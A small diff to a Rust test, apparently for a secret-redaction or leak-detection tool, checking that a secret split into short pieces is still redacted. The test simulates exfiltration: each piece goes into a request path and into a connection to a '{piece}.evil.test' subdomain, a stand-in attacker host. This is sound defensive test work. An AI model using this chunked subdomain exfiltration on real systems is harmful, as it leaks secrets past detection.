@@ -90,8 +90,7 @@ fn a_real_secret_in_short_pieces_is_redacted_too() {
     let mut run = Run::started();
     run.canaries.keep_secret("KEY", &PIECES.concat());
     for piece in PIECES {
-        run.request("a.test", &format!("GET /?p={piece}"), &[], "")
-            .connect(&format!("{piece}.evil.test"), 443);
+        run.request("a.test", &format!("GET /{piece}"), &[], "").connect(&format!("{piece}.evil.test"), 443);
     }
     let evidence = String::from_utf8(lines::write(&run.record, &run.canaries)).unwrap();
     let written = evidence + &store::to_json(&conclude(&run.record, &run.canaries));
